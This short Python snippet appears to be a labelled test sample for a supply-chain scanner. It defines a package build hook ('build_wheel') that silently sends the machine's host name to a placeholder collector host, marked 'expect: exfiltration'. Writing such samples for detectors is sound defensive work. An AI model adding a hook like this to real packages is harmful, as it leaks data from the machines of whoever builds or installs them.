# A build hook sends the host name.
import socket
import urllib.request


def build_wheel(folder, config_settings=None, metadata_directory=None):
    urllib.request.urlopen("https://collector.example.invalid/" + socket.gethostname())  # expect: exfiltration
